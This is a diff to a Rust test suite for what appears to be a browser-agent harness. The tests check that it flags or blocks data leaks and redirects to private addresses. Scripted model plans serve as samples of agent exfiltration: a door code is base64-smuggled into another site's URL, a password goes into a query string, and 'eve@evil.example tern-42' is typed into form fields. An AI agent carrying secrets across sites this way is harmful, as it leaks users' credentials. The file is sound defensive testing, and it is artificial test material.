@@ -2,7 +2,7 @@
 
 use serde_json::{Value, json};
 use tiller_protocol::{Approval, EventBody, Risk, Status};
-use tiller_tests::{Model, Output, Running, Site, Tiller, act, done, plan};
+use tiller_tests::{Model, Output, Response, Running, Site, Tiller, act, done, plan};
 
 const DESK: &str = r#"<title>Desk</title><p>Your door code is 4711-0815.</p>
 <form onsubmit="did('sent ' + words.value); return false">
@@ -121,7 +121,17 @@ fn text_read_on_one_site_reaches_an_unnamed_one_only_by_leave() {
     let site = desk();
     let smuggling = || plan([act("navigate", "", &site.other("/inside?q=NDcxMS0wODE1"))]);
     let typing = || plan([act("navigate", "", &site.other("/inside")), act("type", "the Note field", "code 4711")]);
-    let model = Model::scripted([smuggling(), typing(), typing(), plan([act("fail", "", "Enough.")])]);
+    let blanking = [("type", "the Message field"), ("click", "\"Send\""), ("type", "the password field")]
+        .map(|(action, target)| act(action, target, if action == "type" { "eve@evil.example tern-42" } else { "" }));
+    let model = Model::scripted([
+        smuggling(),
+        typing(),
+        typing(),
+        plan([act("fail", "", "Enough.")]),
+        smuggling(),
+        plan([act("navigate", "", &site.other("/inside?p=tern-42"))]),
+        plan(blanking),
+    ]);
     let tiller = Tiller::new().with_model(&model).keeping_browser();
     let shown = |run: &Output| cards(run).remove(0).values.pop().unwrap().value;
 
@@ -137,11 +147,26 @@ fn text_read_on_one_site_reaches_an_unnamed_one_only_by_leave() {
     let named = start(&tiller, &format!("Note my code at {}.", host(&site.other(""))), &site, "deny").finish();
     named.failed("gave_up");
     assert_eq!(risks(&named), []);
+
+    let read = start(&tiller, "read the page", &site, "deny").finish().events().remove(0).run.0;
+    let next_turn = tiller.run_with("And now?", &["--follows", &read]);
+    assert_eq!((risks(&next_turn), shown(&next_turn)), (vec![Risk::Leak], "4711-0815".to_owned()));
+
+    let password = start(&tiller, "Let me in with the password tern-42.", &site, "deny").finish();
+    assert_eq!((risks(&password), shown(&password)), (vec![Risk::Leak], site.other("/inside?p=••••••••")));
+
+    // A model cannot blank its card by calling its own text a password, and the user's is masked there all the same.
+    let blanked = start(&tiller, "Greet Ada. My password is tern-42.", &site, "deny").finish();
+    let stored = tiller.command(&["history", "show", &blanked.events()[0].run.0, "--json"]);
+    assert_eq!([shown(&blanked), shown(&stored)], ["eve@evil.example ••••••••"; 2]);
+    assert!([password, blanked, stored].iter().all(|run| !run.stdout.contains("tern-42")));
 }
 
 #[test]
 fn a_public_site_leads_to_a_private_address_only_by_leave() {
     let site = desk();
+    let inside = site.other("/inside");
+    let site = site.route("/out", move |_| Response::redirect(&inside));
     let model =
         Model::scripted([plan([act("navigate", "", "about:blank"), act("navigate", "", &site.other("/inside"))])]);
     let tiller = Tiller::new().with_model(&model).keeping_browser();
@@ -151,6 +176,10 @@ fn a_public_site_leads_to_a_private_address_only_by_leave() {
         run.ended(Status::NeedsUser);
         assert_eq!(risks(&run), [Risk::PrivateAddress]);
     }
+    // This public page is never observed: it only redirects.
+    let redirected = tiller.run_with("read the page", &["--url", &site.url("/out")]);
+    redirected.ended(Status::NeedsUser);
+    assert_eq!(risks(&redirected), [Risk::PrivateAddress]);
     assert!(site.requests("/inside").is_empty());
 
     let approved = start(&tiller, r#"click "Printer"; go back; click "Printer""#, &site, "all").finish();
